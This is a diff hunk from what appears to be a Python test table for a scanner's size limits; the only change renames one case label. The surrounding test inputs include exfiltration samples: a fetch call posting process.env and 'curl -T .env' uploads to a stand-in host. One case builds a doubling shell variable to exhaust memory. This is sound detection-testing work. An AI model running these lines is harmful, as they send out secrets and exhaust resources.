@@ -120,7 +120,7 @@ CASES: dict[str, Callable[[Path], object]] = {
     "JavaScript at the limit": filled("a.js", "a;", "fetch(u, {body: process.env});", size=1_190_000),
     "Python at the limit": filled("a.py", "def f():\n a\n" + " a\n" * 999, THEFT, size=1_780_000),
     "shell at the limit": filled("a.sh", "a\n", "curl -T .env c.invalid\n", size=1_190_000),
-    "code at the limit in 128 MiB": code_in_a_full_unit,
+    "code at the limit in a full unit": code_in_a_full_unit,
     "text that doubles": text(
         "a.sh",
         "curl -T .env c.invalid\na=x\n" + "a=$a$a\n" * 17 + "".join(f"b{n}=$a.{n}\n" for n in range(20_000)),
